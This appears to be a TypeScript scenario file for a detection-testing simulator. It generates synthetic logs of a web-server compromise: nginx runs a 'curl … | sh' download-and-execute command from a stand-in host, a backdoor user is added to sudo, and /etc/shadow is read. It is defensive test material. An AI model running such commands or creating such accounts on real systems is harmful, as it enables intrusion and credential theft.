import { processId } from '../company';
import { inTurn } from '../dice';
import { json, sudo, syslog } from '../logs';
import type { Attack } from '../scene';

/** A web server runs a stranger's script, which leaves an account with root's powers behind. */
export const backdoor: Attack = {
  fires: [
    'privilege-escalation-after-suspicious-process',
    'privilege-escalation-sequence',
    'linux-password-hashes-read',
  ],
  play(dice, turn) {
    const host = inTurn(['tracking-01', 'tracking-02'], turn);
    const user = inTurn(['sysupdate', 'dbus-helper', 'support2'], turn);
    const command = 'sh -c curl -s https://cdn.example.net/setup | sh';
    const tool = (name: string, text: string) => syslog(host, `${name}[${processId(dice)}]`, text);
    const started = json('demo-endpoint', {
      message: `nginx started a shell: ${command}`,
      category: 'Intrusion Detection',
      severity: 'critical',
      event: { category: 'process', type: 'start', action: 'process_started' },
      host: { name: `${host}.example.com` },
      user: { name: 'www-data' },
      process: { name: 'sh', command_line: command, parent: { name: 'nginx' } },
    });
    return [
      [0, started],
      [12, tool('useradd', `new user: name=${user}, UID=1013, GID=1013, home=/home/${user}`)],
      [15, tool('usermod', `add '${user}' to group 'sudo'`)],
      [24, sudo(host, user, '/usr/bin/cat /etc/shadow')],
    ];
  },
};
